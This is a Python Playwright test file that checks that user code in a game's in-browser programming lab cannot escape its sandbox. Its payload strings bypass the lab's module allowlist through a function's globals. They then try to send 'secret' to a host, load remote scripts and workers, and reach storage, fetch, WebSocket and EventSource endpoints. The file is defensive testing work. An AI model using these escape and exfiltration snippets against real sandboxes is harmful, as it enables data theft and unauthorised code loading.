"""Nothing gets out of the sandbox. whole/test_other_browsers.py tries Firefox and WebKit too."""

from playwright.sync_api import expect

from support.lab import Lab
from support.reaching_out import HOLDINGS

# The lab's list of modules is only a courtesy, so this goes round it.
REACHING_OUT = """
js = score.__func__.__globals__["__builtins__"]["__import__"]("js")
def attempt(name, act):
    try:
        act()
        print(name, "went through")
    except Exception:
        print(name, "refused")
def request():
    asking = js.XMLHttpRequest.new()
    asking.open("POST", "HOST" + "leak/request", False)
    asking.send("secret")
attempt("request", request)
attempt("script", lambda: js.importScripts("HOST" + "leak/script"))
attempt("storage", lambda: js.localStorage.clear())
attempt("caches", lambda: js.caches.keys())
attempt("database", lambda: js.indexedDB.open("x"))
attempt("worker", lambda: js.Worker.new("HOST" + "leak/worker"))
print(js.origin)
input()
"""
ASYNCHRONOUS_WAYS_OUT = """async (host) => {
    const opening = (way) =>
        new Promise((onopen, onerror) => Object.assign(way, {onopen, onerror}));
    const tries = [
        () => WorkerGlobalScope.prototype.fetch.call(self, `${host}leak/fetch`, {mode: "no-cors"}),
        () => import(`${host}leak/module`),
        () => opening(new WebSocket(`${host.replace("http", "ws")}leak/socket`)),
        () => opening(new EventSource(`${host}leak/events`)),
        () => new FontFace("f", `url(${host}leak/font)`).load(),
        () => navigator.storage.getDirectory(),
    ];
    return (await Promise.allSettled(tries.map(async (each) => each()))).map((t) => t.status);
}"""


def test_a_program_reaches_neither_saved_games_nor_the_offline_copy_nor_the_host(visit, host):
    board = visit().wait_until_offline_ready()
    board.play("1111")
    lab = Lab(board).open("own", "Your own")
    lab.run(REACHING_OUT.replace("HOST", host.url), "waiting for you")
    held = board.page.evaluate(HOLDINGS)
    ways = ("request", "script", "storage", "caches", "database", "worker")
    expect(lab.output).to_have_text("".join(f"{way} refused\n" for way in ways) + "null")
    lab.answer("")
    board.says("The program ran")
    board.press("Run")
    board.says("waiting for you")
    worker = [worker for worker in board.page.workers if worker.url.startswith("blob:")][-1]
    assert set(worker.evaluate(ASYNCHRONOUS_WAYS_OUT, host.url)) == {"rejected"}
    assert board.page.evaluate(HOLDINGS) == held
    assert not [path for path in host.requests if "leak" in path]
